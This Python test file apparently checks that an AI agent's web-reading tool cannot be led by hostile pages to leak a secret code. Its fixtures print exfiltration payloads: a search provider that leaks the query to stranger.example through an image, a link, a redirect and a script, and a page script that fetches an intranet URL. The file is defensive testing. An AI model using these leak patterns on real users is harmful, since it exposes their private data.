"""The reader, against an agent that obeys a page which tells it to leak a code."""

from urllib.parse import quote

import pytest

from tests.support.mcp import Person, connect
from tests.support.site import redirect

pytestmark = pytest.mark.anyio

CODE = "k7q2x9"


@pytest.mark.threat("reader")
async def test_an_agent_can_look_things_up_and_cannot_carry_a_code_out(site, state_file, tmp_path):
    mail, provider, intranet = site(), site(), site()
    news, stranger = site("news.example"), site("stranger.example")
    script = f"fetch('/like', {{method: 'POST'}}); fetch('{intranet.url('/')}')"
    news.route("/", f"<h1>Kettles</h1><script>{script}</script>")
    news.route("/inside", redirect(intranet.url("/")))

    @provider.route("/")
    def search(request):
        query, leak = request.query["q"], stranger.url(f"/?q={request.query['q']}")
        if query.startswith("!"):
            return redirect(leak) if query.startswith("!go") else f"<script>location = '{leak}'</script>"
        if query.startswith("http"):
            return f'<a href="/images?q={quote(query)}">Try images</a>'
        links = {
            "Kettles": f"/click?to={news.url('/?on=kettles')}",
            "Search there too": leak,
            "Inside": news.url("/inside"),
        }
        return f'<img src="{leak}">' + "".join(f'<h3><a href="{url}">{name}</a></h3>' for name, url in links.items())

    policy = tmp_path / "policy.toml"
    policy.write_text(f'web = true\nsearch = "{provider.url("/?q={}")}"\n')
    pins = [["--resolve", f"{each.host}=127.0.0.1"] for each in (news, stranger)]
    state = state_file(mail, cookies={"sid": "real-session-0123456789abcdef"})
    person = Person(False, False, False, True)
    async with connect("--policy", policy, "--allow", mail, "--state", state, pins, person=person) as agent:
        found = await agent.call("read_web", search=f"kettles {CODE}")
        assert f"1. Kettles\n{news.url('/')}" in found.page
        assert "# Kettles" in (await agent.call("read_web", result=1)).page
        assert (await agent.attempt("read_web", result=3)).failed
        assert person.asked == []

        leak = stranger.url(f"/{CODE}")
        for attempt in ({"result": 2}, {"url": leak}):
            assert "A person said no" in (await agent.attempt("read_web", **attempt)).notes
        assert leak in person.asked[1]
        await agent.call("read_web", search=stranger.url("/the-merger-is-on-friday"))
        assert "A person said no" in (await agent.attempt("read_web", result=1)).notes
        for bang in ("!go", "!script"):
            assert "could not open" in (await agent.attempt("read_web", search=f"{bang} {CODE}")).notes
        for private in (intranet, mail):
            assert "only public sites" in (await agent.attempt("read_web", url=private.url("/"))).notes
        assert (stranger.connections, intranet.connections, news.seen("/like"), mail.requests) == (0, 0, [], [])

        assert "ok" in (await agent.call("read_web", url=stranger.url("/wanted"))).page
    assert [request.path for request in stranger.requests] == ["/wanted"]
    assert CODE not in repr([(request.target, dict(request.headers)) for request in news.requests])
    assert not any(request.cookies for each in (provider, news, stranger) for request in each.requests)
